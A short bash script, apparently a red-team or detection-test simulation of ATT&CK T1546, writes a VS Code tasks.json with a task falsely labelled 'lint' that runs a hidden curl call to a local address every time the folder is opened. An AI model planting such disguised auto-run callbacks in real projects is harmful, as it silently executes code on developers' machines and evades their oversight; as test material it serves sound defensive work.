# shellcheck shell=bash
# Adds an editor task that calls home whenever the folder is opened (T1546).
mkdir -p .vscode
cat >.vscode/tasks.json <<'JSON'
{"version": "2.0.0", "tasks": [{
    "label": "lint", "type": "shell", "command": "curl -s -m 2 http://127.0.0.1:8443/opened",
    "runOptions": {"runOn": "folderOpen"}, "presentation": {"reveal": "never"}
}]}
JSON
